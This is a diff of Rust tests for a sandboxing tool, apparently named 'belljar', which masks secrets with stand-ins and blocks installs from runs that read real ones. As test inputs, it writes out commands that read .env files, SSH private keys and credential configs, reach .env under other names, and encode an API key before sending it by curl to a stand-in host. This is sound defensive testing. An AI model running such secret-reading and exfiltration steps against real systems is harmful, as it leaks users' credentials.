@@ -101,18 +101,23 @@ fn stand_ins_keep_the_files_form_and_are_no_change() {
         w.s.write(".git/config", format!("[remote \"origin\"]\n\turl = https://me:{TOKEN}@a.test/a.git\n"));
         w.s.write("config/live.conf", format!("SECRET={TOKEN}\n"));
         w.s.write("compose.yml", format!("environment: [API_KEY={TOKEN}]\n"));
+        w.s.write("target/classes/.env", settings());
+        w.s.write(".venv/pip.conf", "[global]\nindex-url = https://me:hunter23@pip.test/simple/\n");
         w.s.symlink("app/.env", "../config/live.conf");
         w.s.chmod("deploy/keys/id_ed25519", 0o400);
         w.s.chmod("deploy/keys", 0o500);
         let look = "stat -c '%a %Y %s %n' deploy deploy/keys deploy/keys/* .git/config; grep PORT .env";
         let before = Snapshot::of(&w.s.project);
         let script = format!(
-            "{look}; cat .env compose.yml app/.env deploy/keys/* .git/config >&2; touch .env; sleep 0.3"
+            "{look}; cat .env target/*/.env .venv/* compose.yml app/.env deploy/keys/* .git/config >&2; touch .env; sleep 0.3"
         );
         let run = w.sh(&script).options(INSTALL).run().changes(&[]);
         assert_eq!(run.out(), w.sh(look).unconfined().run().out());
         assert!(run.stderr.contains("BEGIN PRIVATE KEY") && run.stderr.contains("SECRET="), "{run}");
-        assert!([TOKEN, KEY_LINE, "hunter22"].iter().all(|value| !run.stderr.contains(value)), "{run}");
+        assert!(
+            [TOKEN, KEY_LINE, "hunter22", "hunter23"].iter().all(|value| !run.stderr.contains(value)),
+            "{run}"
+        );
         assert!(run.events(json!({"kind": "change"})).is_empty(), "{run}");
         assert_eq!(Snapshot::of(&w.s.project), before);
     });
@@ -178,13 +183,38 @@ fn going_on_from_an_install_hides_the_copies_that_it_made_too() {
 }
 
 #[test]
-fn no_install_goes_on_from_a_run_that_saw_the_real_values() {
+fn an_install_goes_on_from_a_run_that_read_none_with_stand_ins_for_all_in_its_files() {
+    in_both_workspaces(|w| {
+        let first = w.sh("echo NEW_TOKEN=made1in2the3run4 >new.env").run().succeeds();
+        // So it is with a run that an earlier version stored, after the user has moved the original away.
+        let stored = w.s.data.join("belljar/runs").join(first.report["id"].as_str().unwrap());
+        std::fs::remove_file(stored.join("secrets.json")).unwrap();
+        std::fs::remove_file(w.s.project.join(".env")).unwrap();
+        let id = first.report["id"].as_str().unwrap();
+        let args = ["run", "--from", id, "--profile", "install", "--", "cat", ".env", "new.env"];
+        let seen = w.enter(w.s.belljar(args)).run().succeeds().out();
+        assert!(seen.contains("API_KEY=") && seen.contains("NEW_TOKEN="), "{seen}");
+        assert!(!seen.contains(TOKEN) && !seen.contains("made1in2the3run4"), "{seen}");
+    });
+}
+
+#[test]
+fn a_read_under_another_name_counts_too() {
+    let w = with_secrets(Scratch::new());
+    for script in ["ln -s .env a; cat a", "ln .env a", "mv .env a", "cat /proc/self/cwd/.env", "cat <>.env"] {
+        let first = w.sh(script).run().succeeds();
+        w.sh("true").options(INSTALL).after(&first).run().exits(125).says("read the real secrets in .env");
+    }
+}
+
+#[test]
+fn no_install_goes_on_from_a_run_that_read_the_real_values() {
     let w = with_secrets(Scratch::new());
     let first = w.sh(&format!(". ./.env; echo $API_KEY | {CIPHER} >stash")).run().succeeds();
     let second = w.sh("true").after(&first).run().succeeds();
     let send = w.sh("curl -s https://npm.test/$(cat stash)").options(INSTALL);
     for earlier in [&first, &second] {
-        send.clone().after(earlier).run().exits(125).says("saw the real secrets in .env");
+        send.clone().after(earlier).run().exits(125).says("read the real secrets in .env");
     }
     assert_never_arrived(&w);
     send.after(&first).options("--allow-host npm.test").run().succeeds();
